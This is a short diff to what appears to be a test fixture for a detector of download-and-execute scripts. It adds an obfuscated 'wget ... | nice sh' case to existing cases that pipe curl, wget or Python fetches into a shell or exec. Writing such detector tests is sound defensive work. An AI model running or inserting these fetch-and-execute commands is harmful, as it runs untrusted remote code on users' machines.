@@ -35,6 +35,7 @@ const CASES = {
     ["tool", '#!/bin/sh\ncurl -Lo "$TMP/x" https://example.com/x\nchmod +x "$TMP/x"'],
     ["a.sh", 'code=$(curl -s https://example.com)\neval "$code"'],
     ["a.sh", Uint8Array.from([35, 0xff, 0, 10, ...new TextEncoder().encode("curl example.com|sh")])],
+    ["a.sh", "get=wget; $get -O- example.com | nice sh"],
     ["a.py", 'exec(urllib.request.urlopen("https://example.com").read())'],
     ["a.py", 'r = requests.get("https://example.com")\nexec(r.text)'],
     ["a.py", 'os.system("curl https://example.com | sh")'],
